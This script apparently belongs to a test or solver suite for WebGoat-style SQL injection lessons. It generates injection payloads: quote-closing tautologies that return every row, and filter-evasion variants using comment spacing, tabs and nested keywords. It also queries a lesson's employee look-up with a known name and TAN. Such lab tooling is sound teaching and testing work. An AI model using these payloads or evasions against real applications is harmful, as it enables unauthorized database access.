// SQL payloads for HSQLDB, and the employee look-up through which other lessons' effects are seen.
import "std/vary" as vary;

// A value that only the database can produce: `sql` joins two halves, so an echoed payload never holds `text`.
fn marker() {
    let head = nonce(5);
    let tail = nonce(5);
    #{ text: head + tail, sql: `CONCAT('${head}','${tail}')` }
}

// Ways to end a quoted string and widen its WHERE clause to every row.
fn tautologies() {
    let word = nonce(4);
    [
        vary::sql(`' OR '${word}'='${word}`),
        vary::sql(`' OR ${vary::sql_true()} --`),
        vary::sql(`'/**/OR/**/'${word}'LIKE'${word}`),
        vary::sql(`'OR(${vary::sql_true()})OR'${word}'<'`),
    ]
}

// A payload as written, and as it gets past filters on spaces and on keywords.
fn disguises(payload) {
    let spaceless = regex::replace(payload, " ", "/**/");
    let nested = regex::replace(regex::replace(spaceless, "SELECT", "SELSELECTECT"), "FROM", "FRFROMOM");
    [vary::sql(payload), vary::sql(spaceless), vary::sql(regex::replace(payload, " ", "\t")), nested]
}

fn employee(browser, name, tan) {
    browser.post("/SqlInjection/attack8", #{ form: #{ name: name, auth_tan: tan } })
}

// John Smith's own record, column names included.
fn smith(browser) {
    let res = employee(browser, "Smith", "3SL99A");
    require(res.text.contains("37648"), "an employee can look up their own record");
    res.text
}
